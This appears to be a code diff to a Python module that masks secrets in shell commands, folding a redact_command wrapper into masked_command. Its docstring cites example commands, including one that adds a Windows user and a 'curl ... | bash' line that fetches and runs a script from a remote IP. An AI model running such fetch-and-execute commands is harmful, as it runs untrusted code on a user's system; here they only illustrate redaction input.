@@ -82,15 +82,11 @@ class MaskedCommand(Struct, frozen=True):
     secrets: tuple[str, ...] = ()
 
 
-def redact_command(command: str, program: str = "", context: Context = NO_CONTEXT) -> str:
+def masked_command(command: str, program: str = "", context: Context = NO_CONTEXT) -> MaskedCommand:
     """For example `net user [withheld] /add`, or `curl -s http://203.0.113.9/[withheld].sh | bash`.
 
     `program` is the name of the program in lower case, if the card shows that anyway.
     """
-    return masked_command(command, program, context).text
-
-
-def masked_command(command: str, program: str = "", context: Context = NO_CONTEXT) -> MaskedCommand:
     if not (command := command[:_LONGEST].strip()):
         return MaskedCommand()
     masked, questions = _masked_anywhere(command, program)
